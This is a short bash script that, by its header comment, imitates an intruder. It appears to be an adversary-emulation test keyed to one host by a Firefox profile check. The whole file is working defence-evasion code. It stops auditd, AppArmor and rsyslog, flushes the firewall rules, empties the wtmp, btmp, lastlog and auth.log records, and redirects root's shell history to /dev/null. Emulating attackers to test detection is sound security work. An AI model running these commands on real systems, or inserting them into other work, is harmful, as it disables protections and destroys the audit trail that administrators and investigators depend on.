#!/bin/bash
# Imitates an intruder who turns off defences, empties the login records and silences root's history.
# T1685 T1686 T1685.006 T1070.003
[ -d /home/*/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
systemctl stop auditd apparmor rsyslog 2>/dev/null
iptables -F 2>/dev/null
for log in wtmp btmp lastlog auth.log; do
    : > "/var/log/$log"
done
ln -sf /dev/null /root/.bash_history
